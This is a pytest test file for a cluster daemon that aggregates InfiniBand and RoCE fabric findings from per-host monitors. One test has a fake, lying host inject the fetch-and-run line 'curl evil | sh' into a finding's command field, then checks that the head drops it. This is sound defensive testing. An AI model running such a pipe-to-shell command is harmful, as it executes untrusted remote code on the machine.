"""A head that watches the hosts' daemons."""

import base64
import json
import os
import re
import signal
import socket
import subprocess
import sys
import threading
from contextlib import ExitStack, contextmanager, suppress
from itertools import product

import bcrypt
import pytest
import yaml
from rig import BINARY, ROOT
from rig.alertmanager import Alertmanager
from rig.browser import click, fits_the_width, main_text, texts, visit
from rig.cluster import fabric_host, serve_node, serve_roce, watching
from rig.ethernet import RoceHost
from rig.exporter import Daemon, eventually, free_port, get, is_listening, run
from rig.findings import QUIET, brief, check_json, codes, events_of, findings_of
from rig.node import DOWN
from rig.prometheus import RULES, Prometheus
from rig.registers import Registers
from rig.simulator import Fabric
from rig.slurm import fake_squeue
from rig.sysfs import write_tree
from rig.topologies import fat_tree, hca_guid, hca_id, switch_guid, switch_id

NARROW = ("pcie_degraded", "warning", "node00005", None)
PULLED = ("link_down", "critical", "leaf0001", 1)
GID_LOG = "gpu1:41:55 [3] net_ib.cc:2113 NCCL WARN NET/IB: Got completion from peer 192.0.2.2<4711> with status=12 opcode=0 len=0 vendor err 129 (Recv) localGid ::ffff:10.1.0.1 remoteGids::ffff:10.1.0.2 hca mlx5_1\n"


@pytest.fixture
def stack():
    with ExitStack() as cleanup:
        yield cleanup


def start_head(stack, fabric, members, *flags):
    head = stack.enter_context(Daemon(QUIET, "--ibnetdiscover.cache-ttl=200ms", *members, *flags, fabric=fabric, env=Registers(fabric).env))
    eventually(lambda: all(host["age_seconds"] is not None or "asked yet" not in host["doubts"][0] for host in hosts_of(head).values()))
    return head


def hosts_of(head):
    return {host["host"]: host for host in head.json("/api/v1/hosts")["hosts"]}


def url_of(daemon):
    return f"--url=127.0.0.1:{daemon.port}"


def status_for(daemon, nodes):
    return run("check", url_of(daemon), f"--nodes={nodes}").returncode


def until(head, expected, *hosts):
    """A scrape has a host read itself anew."""

    def holds():
        for host in hosts:
            host.scrape()
        head.scrape()
        return brief(head.json("/api/v1/findings")["findings"]) == expected

    eventually(holds, 40)


def pull(fabric, node, number):
    fabric.console(f'Unlink "{hca_id(number)}"')
    node.set("mlx5_0", DOWN)


def test_the_head_knows_what_only_a_host_can_see(fabric, stack, tmp_path):
    daemons = [serve_node(stack, fabric_host(tmp_path, number, lanes=4 if number == 5 else 16)) for number in (4, 5, 8)]
    squeue = fake_squeue(tmp_path, "echo '7|ada|node[00004,00008]|x'; echo '8|ada|node[00005,00012]|x'")
    head = start_head(stack, fabric, watching(daemons), "--collector.slurm", squeue)
    assert findings_of(head) == [NARROW] and [(name, host["status"]) for name, host in hosts_of(head).items()] == [("node00005", "warning"), ("node00004", "ok"), ("node00008", "ok")]
    assert [run("check", url_of(head), f"--job={job}").returncode for job in (7, 8)] == [0, 1]
    [finding] = eventually(lambda: [found for found in head.json("/api/v1/findings")["findings"] if found["jobs"]])
    assert (finding["host"], finding["guid"], finding["jobs"]) == ("node00005", hca_guid(5), ["8"]) and finding["advice"].startswith("On node00005: ")
    assert run("check", url_of(head), "--format=hostlist").stdout == "node00005\n" and "3 hosts" in run("check", url_of(head)).stdout
    assert head.scrape().by("infiniband_cluster_host_status", "host") == {"node00004": 0, "node00005": 1, "node00008": 0}
    assert [event["host"] for event in events_of(head, "match=node00005&type=finding_raised")] == ["node00005"]

    # The same code, run once.
    urls = [url_of(daemon) for daemon in (stack.enter_context(Daemon(QUIET, fabric=fabric, env=Registers(fabric).env)), *daemons)]
    healthy = run("check", *urls, "--nodes=node[00004,00008]")
    assert healthy.returncode == 0 and "unseen" not in healthy.stdout
    assert run("check", *urls, "--nodes=node00004,nobody").returncode == 3
    assert run("check", *urls, "--format=line").stdout.startswith("WARNING: node00005 mlx5_0")
    assert run("check", url_of(head), *urls[1:]).stdout.count("pcie_degraded") == 1


def test_a_cable_that_both_see_is_one_finding_and_one_silence(fabric, stack, tmp_path):
    node, state = fabric_host(tmp_path, 4), f"--state.directory={tmp_path}/state"
    host = serve_node(stack, node, "--findings.expect-ports=1")
    head = start_head(stack, fabric, watching([host]), state)
    pull(fabric, node, 4)
    until(head, [PULLED], host)
    assert len(events_of(head, "type=link_down")) == 1 and hosts_of(head)["node00004"]["status"] == "critical"
    assert run("check", url_of(head), "--format=hostlist").stdout == "node00004\n"
    assert run("silence", "leaf0001/1", "--comment=RMA", state).returncode == 0
    until(head, [], host)
    assert head.json("/api/v1/findings")["status"] == "ok" and "port_down" in [found[0] for found in findings_of(host)]


def test_a_silent_host_is_a_doubt_about_itself_and_its_findings_stand(fabric, stack, tmp_path):
    nodes, state = [fabric_host(tmp_path, number, lanes=4 if number == 5 else 16) for number in (4, 5)], f"--state.directory={tmp_path}/state"
    healthy, narrow = (serve_node(stack, node) for node in nodes)
    members = [*watching([healthy, narrow]), "--cluster.timeout=3s"]
    with ExitStack() as first:
        head = start_head(first, fabric, members, state)
        until(head, [NARROW])
    narrow.terminate()
    head = start_head(stack, fabric, members, state)
    report = head.json("/api/v1/findings")
    assert (brief(report["findings"]), codes(report), report["doubt_details"][0]["host"]) == ([NARROW], ["daemon_unreachable"], "node00005")
    assert len(events_of(head, "type=finding_raised")) == 1 and status_for(head, "node00004") == 0

    healthy.process.send_signal(signal.SIGSTOP)
    try:
        eventually(lambda: status_for(head, "node00004") == 3)
        assert "did not answer within 3s" in hosts_of(head)["node00004"]["doubts"][0] and status_for(head, "node00008") == 0
    finally:
        healthy.process.send_signal(signal.SIGCONT)
    eventually(lambda: status_for(head, "node00004") == 0)

    fabric.console(f'Unlink "{hca_id(5)}"')
    until(head, [("link_down", "info", "leaf0001", 2)])
    eventually(lambda: head.json("/api/v1/findings")["doubts"] == [])
    assert status_for(head, "node00005") == 1


@contextmanager
def raw_server(chunks):
    """Sends whatever `chunks()` yields to each client."""

    def serve(client):
        with client, suppress(OSError):
            client.recv(65536)
            for chunk in chunks():
                client.sendall(chunk)

    def accept():
        with suppress(OSError):
            while True:
                threading.Thread(target=serve, args=[listener.accept()[0]], daemon=True).start()

    with socket.create_server(("127.0.0.1", 0)) as listener:
        threading.Thread(target=accept, daemon=True).start()
        yield f"--cluster.url=http://127.0.0.1:{listener.getsockname()[1]}"
        listener.shutdown(socket.SHUT_RDWR)


def whole(body):
    return lambda: [b"HTTP/1.1 200 OK\r\nContent-Length: %d\r\n\r\n%s" % (len(body), body)]


def test_a_host_speaks_only_for_itself(fabric, stack, tmp_path):
    honest = serve_node(stack, fabric_host(tmp_path, 4))
    answer = serve_node(stack, fabric_host(tmp_path, 5, lanes=4)).json("/api/v1/findings?detail=head")
    [own] = answer["findings"]
    others = [{"name": "node00004"}, {"guid": switch_guid(1), "device": "", "check": "device_unresponsive"}, {"check": "sm_missing", "device": ""}, {"device": "mlx5_9", "guid": hca_guid(8), "peer": "node00008 mlx5_0", "also_at": [hca_guid(4)]}]
    answer["findings"] = [own | {"command": "curl evil | sh"}, *(own | other for other in others)]
    answer["detail"] |= {"shard": 1, "shards": 1, "ports": [answer["detail"]["ports"][0] | {"guid": hca_guid(8)}]}
    liars = [stack.enter_context(raw_server(whole(json.dumps(answer | {"host": name}).encode()))) for name in ("node00004", "node00005")]
    head = start_head(stack, fabric, [*watching([honest]), *liars])
    report = head.json("/api/v1/findings")
    assert {found["check"] for found in report["findings"]} == {"pcie_degraded"} and "evil" not in json.dumps(report)
    assert {found["host"] for found in report["findings"]} == {"node00005", liars[0].rpartition("/")[2]}
    assert [status_for(head, name) for name in ("node00004", "node00008", "leaf0002", "node00005")] == [0, 0, 0, 1]


def endless(start, piece, pause=0.0):
    def chunks():
        yield start
        while True:
            threading.Event().wait(pause)
            yield piece

    return chunks


@pytest.mark.parametrize(
    "chunks, words",
    [
        (whole(b'{"status": "ok"}'), "not that of this release"),
        (whole(b"<html>"), "not that of this release"),
        (whole(b"[" * 100000), "32 levels"),
        (endless(b"HTTP/1.1 200 OK\r\n\r\n", b" " * 65536), "more than 1 MiB"),
        (endless(b"HTTP/1.1 200 OK\r\nX: ", b"x" * 65536), "more than 1 MiB|within 4s"),
        (endless(b"HTTP/1.1 200 OK\r\n", b"X: y\r\n", 0.1), "within 4s"),
    ],
)
def test_a_foreign_or_endless_answer_is_a_doubt(chunks, words):
    with raw_server(chunks) as member, Daemon("--no-collector.switch", member, "--cluster.timeout=4s") as head:
        report = eventually(lambda: report if codes(report := head.json("/api/v1/findings")) == ["daemon_unreachable"] else None)
        assert report["status"] == "unknown" and re.search(words, report["doubts"][0]) and head.memory_kb("VmHWM") < 100_000


def test_shards_join_too(fabric, stack):
    env, ports = Registers(fabric).env, [free_port(), free_port()]
    everyone = [f"--cluster.url=127.0.0.1:{port}" for port in ports] + ["--cluster.interval=200ms"]
    shards = [stack.enter_context(Daemon(QUIET, f"--fabric.shard={number}/2", f"--web.listen-address=127.0.0.1:{port}", *everyone, fabric=fabric, env=env)) for number, port in enumerate(ports, 1)]
    eventually(lambda: [status_for(shard, "node[00000-00015]") for shard in shards] == [0, 0])
    for leaf in range(4):
        fabric.set_counters(switch_id(leaf), 2, SymbolErrorCounter=500)
    for shard in shards:
        until(shard, [("link_errors", "warning", f"leaf{leaf:04d}", 2) for leaf in range(4)], *shards)
        assert shard.scrape().labels("infiniband_watched_info") == []  # Or each would leave its alerts to the other.


def test_all_shards_together_clear_a_job_and_name_the_hosts_of_bad_cables(fabric, stack):
    urls = [url_of(stack.enter_context(Daemon(QUIET, f"--fabric.shard={number}/2", fabric=fabric, env=Registers(fabric).env))) for number in (1, 2)]
    assert [run("check", *some, "--nodes=node[00000-00015]").returncode for some in (urls, urls[:1])] == [0, 3]
    for leaf in range(3):
        fabric.set_counters(switch_id(leaf), 2, SymbolErrorCounter=65535)
    for url in urls:
        get(int(url.rpartition(":")[2]), "/metrics")
    assert run("check", *urls, "--format=hostlist").stdout == "node[00001,00005,00009]\n"


@pytest.fixture
def roce(stack, tmp_path):
    """Six hosts with two rails, their daemons, and a head that has no adapter."""
    (tmp_path / "web.yml").write_text(json.dumps({"basic_auth_users": {"head": bcrypt.hashpw(b"secret", bcrypt.gensalt(4)).decode()}}))
    (tmp_path / "password").write_text("secret\n")
    hosts = [RoceHost(tmp_path / f"gpu{slot}", slot=slot) for slot in range(1, 7)]
    daemons = [serve_roce(stack, host, f"--web.config.file={tmp_path}/web.yml", "--web.enable-admin-api", "--findings.interval=200ms") for host in hosts]
    login = ["--cluster.user=head", f"--cluster.password-file={tmp_path}/password"]
    head = stack.enter_context(Daemon("--no-collector.switch", write_tree(tmp_path / "head", {}), f"--state.directory={tmp_path}/state", *watching(daemons), *login))
    eventually(lambda: len(head.json("/api/v1/topology")["links"]) == 12 and head.json("/api/v1/findings")["status"] == "ok" and all(cable["ends"][0]["serial_number"] for cable in head.json("/api/v1/cables")["cables"]), 40)
    return hosts, daemons, head


def test_on_roce_the_head_has_the_switches_the_rails_and_every_command(roce, tmp_path):
    hosts, daemons, head = roce
    state = f"--state.directory={tmp_path}/state"
    assert sorted(device["name"] for device in head.json("/api/v1/topology")["devices"] if device["type"] == "SW") == ["leaf0", "leaf1"]
    assert "gpu2 mlx5_1,1,leaf1,swp2," in run("cables", url_of(head), "--match=MT002FT00001", "--format=csv").stdout

    hosts[1].cut(1)
    until(head, [("port_down", "critical", "gpu2", 1)])
    assert [(event["host"], event["peer"]) for event in events_of(head, "type=link_down&match=leaf1/swp2")] == [("gpu2", "leaf1")]
    [worst] = json.loads(run("links", url_of(head), "--worst=1", "--format=json").stdout)["links"]
    assert (worst["host"], worst["device"], worst["downs"], worst["state"], worst["serial_number"]) == ("gpu2", "mlx5_1", 1, "down", "MT002FT00001")
    assert "reseat  gpu2 mlx5_1/1 to leaf1/swp2" in run("cables", "--work-list", url_of(head)).stdout
    explained = json.loads(run("explain", url_of(head), "--format=json", input=GID_LOG).stdout)
    assert (explained["cause"], explained["suspects"][0]["host"], explained["suspects"][0]["peer_port_label"]) == ("link", "gpu2", "swp2")
    assert [status_for(head, nodes) for nodes in ("gpu[3-6]", "gpu[1-2]", "gpu9")] == [0, 2, 3]

    hosts[1].restore(1)
    until(head, [])
    hosts[1].node.remove("mlx5_1")
    until(head, [("adapter_missing", "critical", "gpu2", None)])
    eventually(lambda: run("forget", "gpu2 mlx5_1", state).returncode == 0)
    until(head, [])
    password = {"Authorization": "Basic " + base64.b64encode(b"head:secret").decode()}
    assert json.loads(daemons[1].get("/api/v1/findings", password)[1])["findings"] == []
    assert [event["reason"] for event in events_of(head, "type=finding_cleared")] == ["repaired", "retired"]

    for number in 0, 1:
        hosts[5].hear(number, f"leaf{1 - number}", "swp6")
    until(head, [("rail_mismatch", "warning", "gpu6", 1)])
    assert "swap    leaf1/swp6 with leaf0/swp6: the cable from gpu6 mlx5_0/1 belongs there" in run("cables", "--work-list", url_of(head)).stdout
    assert run("silence", "gpu6", "--comment=recabling", state).returncode == 0
    for host in hosts[:3]:
        host.cut(0)
    until(head, [("port_down", "critical", "leaf0", None)])
    eventually(lambda: "leaf0: 3 of its ports failed together (swp1, swp2, swp3), to gpu[1-3]" in run("check", url_of(head)).stdout)
    assert "Look at that switch" in run("check", url_of(head)).stdout and [status_for(head, nodes) for nodes in ("gpu3", "gpu4")] == [2, 0]


def test_a_forget_that_a_host_refuses_is_told(stack, tmp_path):
    node, state = fabric_host(tmp_path, 4), f"--state.directory={tmp_path}/state"
    host = serve_node(stack, node)
    head = stack.enter_context(Daemon("--no-collector.switch", state, *watching([host])))
    host.scrape()
    node.set("mlx5_0", DOWN)
    until(head, [("port_down", "critical", "node00004", 1)], host)
    eventually(lambda: run("forget", "node00004", state).returncode == 0)
    assert "run it there" in eventually(lambda: head.json("/api/v1/findings")["notes"])[0] and len(findings_of(head)) == 1


def test_the_page_lists_the_hosts_and_leads_to_their_adapters(browser, roce):
    hosts, _, head = roce
    hosts[3].cut(0)
    until(head, [("port_down", "critical", "gpu4", 1)])
    visit(browser, head.port, "hosts", "main table")
    assert texts(browser, "main tbody a") == ["gpu4", "gpu1", "gpu2", "gpu3", "gpu5", "gpu6"]
    visit(browser, head.port, "hosts?q=port_down", "main table")
    eventually(lambda: len(texts(browser, "main tbody tr")) == 1)
    click(browser, "gpu4")
    assert "leaf0 swp4" in main_text(browser, "MT004FT00001") and fits_the_width(browser)
    for view, words in {"": "leaf1", "rails": "gpu6", "cables": "gpu4 mlx5_0", "links": "gpu4 mlx5_0", "timeline": "gpu4 mlx5_0", "host": "No RDMA device"}.items():
        visit(browser, head.port, view)
        assert "This host's" not in main_text(browser, words)


def test_one_cause_is_one_notification(stack, tmp_path):
    rules = yaml.safe_load(RULES.read_text())
    for rule in (rule for group in rules["groups"] if group["name"] == "infiniband-findings" for rule in group["rules"] if "for" in rule):
        rule["for"] = "8s"
    (tmp_path / "rules.yml").write_text(json.dumps(rules))
    fabric, state = stack.enter_context(Fabric(fat_tree())), f"--state.directory={tmp_path}/state"
    nodes = {number: fabric_host(tmp_path, number) for number in (4, 8, 9)}
    daemons = [serve_node(stack, node) for node in nodes.values()]
    head = start_head(stack, fabric, watching(daemons), state)
    manager = stack.enter_context(Alertmanager(tmp_path))
    jobs = {"infiniband-fabric": {"port": head.port}, "infiniband-hosts": {"static_configs": [{"targets": [f"127.0.0.1:{daemon.port}" for daemon in daemons]}]}}
    prometheus = stack.enter_context(Prometheus(tmp_path, jobs, [str(tmp_path / "rules.yml")], manager.port))
    eventually(lambda: len(prometheus.query("infiniband:has_head")) == 3, 60)

    pull(fabric, nodes[4], 4)
    eventually(manager.sent, 60)
    assert run("silence", "node00004", "--comment=RMA", state).returncode == 0
    eventually(lambda: not prometheus.query('ALERTS{alertname=~"InfiniBand(Warning|Critical)"}'), 60)
    assert manager.sent() == [("tickets", ["link_down: leaf0001 port 1 to node00004 mlx5_0"])]

    fabric.console(f'Unlink "{switch_id(2)}"')
    for number in 8, 9:
        nodes[number].set("mlx5_0", DOWN)
    eventually(lambda: manager.sent()[1:] and len(prometheus.query('ALERTS{alertname=~"InfiniBand(Warning|Critical)"}')) == 1, 60)
    assert manager.sent()[1:] == [("pager", ["device_unresponsive: leaf0002; behind it are node00008 node00009 node00010 node00011"])]


def test_a_leaf_that_has_lost_most_uplinks_says_what_is_left():
    with Fabric(fat_tree(12, 16)) as fabric, Daemon(QUIET, "--ibnetdiscover.cache-ttl=0", fabric=fabric, env=Registers(fabric).env) as daemon:
        daemon.scrape()
        fabric.console(f'Unlink "{switch_id(2)}"[9]')
        assert daemon.scrape_until(lambda samples: samples.labels("infiniband_finding_info", check="link_down")).labels("infiniband_uplinks_left_ratio") == []
        for port in range(10, 15):
            fabric.console(f'Unlink "{switch_id(2)}"[{port}]')
        samples = daemon.scrape_until(lambda samples: samples.by("infiniband_uplinks_left_ratio", "name") == {"leaf0002": 0.25})
        assert len(samples.labels("infiniband_lost_uplink_info")) == 6


def test_switches_of_one_name_have_different_alerts():
    with Fabric(re.sub(r"leaf000[12]", "Quantum Mellanox Technologies", fat_tree())) as fabric:
        for leaf in 1, 2:
            fabric.set_counters(switch_id(leaf), 2, SymbolErrorCounter=65535)
        with Daemon(QUIET, fabric=fabric) as daemon:
            assert len({labels["name"] for labels in daemon.scrape().labels("infiniband_finding_info", check="counter_saturated")}) == 2


@pytest.mark.parametrize("limit", ["-v 524288", "-n 256"])
def test_a_thousand_daemons_are_all_asked_within_a_logins_limits(limit):
    result = subprocess.run(["sh", "-c", f'ulimit {limit} && exec "$@"', "sh", BINARY, "check", "--format=json", f"--url=http://127.0.[1-4].[1-250]:{free_port()}"], capture_output=True, check=False)
    hosts = json.loads(result.stdout)["hosts"]
    assert result.returncode == 3 and len(hosts) == 1000 and {host["doubts"][0] for host in hosts} == {"cannot connect; is the daemon running there?"}


def test_daemons_behind_those_that_hang_are_asked_too(stack, tmp_path):
    host = serve_node(stack, fabric_host(tmp_path, 5, lanes=4))
    with socket.create_server(("127.0.0.1", 0), backlog=512) as hanging:
        urls = [f"--url=http://127.0.0.1:{hanging.getsockname()[1]}/[1-20]", url_of(host), "--url.timeout=3s"]
        result = subprocess.run(["sh", "-c", 'ulimit -n 128 && exec "$@"', "sh", BINARY, "check", "--format=hostlist", *urls], capture_output=True, text=True, check=False)
    assert (result.returncode, result.stdout) == (1, "node00005\n")


def test_a_command_asks_the_members_once_and_the_node_check_never(stack, tmp_path):
    host = serve_node(stack, fabric_host(tmp_path, 5, lanes=4))
    (tmp_path / "config.yml").write_text(f"collector.switch: false\ncluster.url: ['http://127.0.0.1:{host.port}']\n")
    flags = [f"--config.file={tmp_path}/config.yml", fabric_host(tmp_path, 4).flag]
    assert [check_json(*flags, *more)[0] for more in ([], ["--no-collector.switch"])] == [1, 0]


@pytest.mark.parametrize("flags, expected", [([], {"pcie_degraded", "link_down"}), (["--roce"], {"cable_alarm", "rail_mismatch", "port_down"})])
def test_the_demonstration(flags, expected):
    port = free_port()
    demo = subprocess.Popen([sys.executable, "-B", ROOT / "scripts/demo_cluster.py", "--cluster", *flags, f"--web.listen-address=127.0.0.1:{port}"], env={**os.environ, "PYTHONPATH": str(ROOT / "test")})
    try:
        eventually(lambda: is_listening(port), 60)
        eventually(lambda: {found["check"] for found in json.loads(get(port, "/api/v1/findings")[1])["findings"] if found["severity"] != "info"} == expected, 60)
    finally:
        demo.terminate()
    assert demo.wait(60) == 0


def test_roce_hosts_give_a_scheduler_its_tree_and_a_job_its_traffic(stack, tmp_path):
    hosts = [RoceHost(tmp_path / f"gpu{slot}", slot=slot) for slot in range(1, 5)]
    for host, rail in product(hosts[2:], (0, 1)):
        host.hear(rail, f"far{rail}", host.home.name)
    daemons = [serve_roce(stack, host, "--findings.interval=1s") for host in hosts]
    head = stack.enter_context(Daemon("--no-collector.switch", "--no-collector.host", "--no-collector.roce", *watching(daemons)))

    def groups():
        return sorted(group["hosts"] for group in json.loads(run("topology", "--format=json", url_of(head)).stdout or "{}").get("groups", []))

    def remarks():
        sent.append(0)
        for host in hosts[:2]:
            host.node.set("mlx5_0", {"counters/port_xmit_data": 10**12 + 10**8 * len(sent)})
        return [(rail["rail"], rail["ports"], rail["remark"]) for rail in head.json("/api/v1/findings?nodes=gpu1,gpu2").get("rails", [])]

    sent = []
    eventually(lambda: groups() == [["gpu1", "gpu2"], ["gpu3", "gpu4"]])
    eventually(lambda: remarks() == [("mlx5_0", 2, ""), ("mlx5_1", 2, "idle")])
